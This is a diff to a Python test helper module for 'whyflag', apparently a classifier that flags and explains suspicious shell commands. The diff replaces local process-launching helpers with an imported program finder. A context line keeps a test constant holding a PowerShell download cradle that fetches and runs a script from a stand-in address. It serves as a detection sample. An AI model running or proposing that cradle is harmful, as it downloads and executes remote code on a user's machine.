@@ -2,19 +2,13 @@
 
 import base64
 import os
-import shutil
-import socket
-import subprocess
-import sys
-import time
-from contextlib import contextmanager
-from pathlib import Path
 from random import Random
 
 import httpx
 import pytest
 import torch
 
+from load_tests.processes import find_program
 from whyflag.explain.explainer import Explainer
 from whyflag.model.bundle import Bundle
 from whyflag.model.embedding import UNKNOWN, FeatureEmbedding
@@ -24,7 +18,6 @@ from whyflag.model.networks import build_network
 from whyflag.text.examples import Example
 from whyflag.text.tokenizers import TOKENIZERS
 
-ROOT = Path(__file__).parent.parent
 CRADLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
 HARMLESS = "Get-ChildItem -Path $home -Filter *.log | Sort-Object Length | Select-Object -First 5"
 ECHO_HI = "ZQBjAGgAbwAgAGgAaQA="
@@ -113,57 +106,11 @@ def assert_same_answer(first, second, tolerance=1e-3):
 
 def program(name):
     """The path of an outside program. Without it a test skips, except in CI, where it fails."""
-    path = shutil.which(name, path=os.environ["PATH"] + os.pathsep + "/usr/sbin")
-    if path is None:
-        (pytest.fail if os.environ.get("CI") == "true" else pytest.skip)(f"{name} is not installed")
-    return path
-
-
-def free_port():
-    with socket.socket() as probe:
-        probe.bind(("127.0.0.1", 0))
-        return probe.getsockname()[1]
-
-
-def wait_until(condition, seconds=60):
-    deadline = time.monotonic() + seconds
-    while not (result := condition()):
-        assert time.monotonic() < deadline, "timed out"
-        time.sleep(0.02)
-    return result
-
-
-def is_listening(port):
-    with socket.socket() as probe:
-        return probe.connect_ex(("127.0.0.1", port)) == 0
-
-
-@contextmanager
-def running(command, port, log=None, environment=None):
-    """A process that listens on a loopback port."""
-    with Path(log or os.devnull).open("ab") as output:
-        process = subprocess.Popen(
-            command, stdout=output, stderr=output, env=os.environ | (environment or {})
-        )
     try:
-        wait_until(lambda: is_listening(port) or process.poll() is not None)
-        assert process.poll() is None, f"{command[0]} ended at start-up"
-        process.port, process.url = port, f"http://127.0.0.1:{port}"
-        yield process
-    finally:
-        process.kill()
-        process.wait()
-
-
-def redis_server(port=None):
-    port = port or free_port()
-    return running([program("redis-server"), "--bind", "127.0.0.1", "--port", str(port), "--save", ""], port)
-
-
-def whyflag_server(port=None, log=None, **settings):
-    port = port or free_port()
-    environment = {f"WHYFLAG_{name.upper()}": str(value) for name, value in settings.items()}
-    return running([sys.executable, "-m", "whyflag", "serve", "--port", str(port)], port, log, environment)
+        return find_program(name)
+    except FileNotFoundError as error:
+        missing = str(error)
+    return (pytest.fail if os.environ.get("CI") == "true" else pytest.skip)(missing)
 
 
 def metric(client: httpx.Client, name):
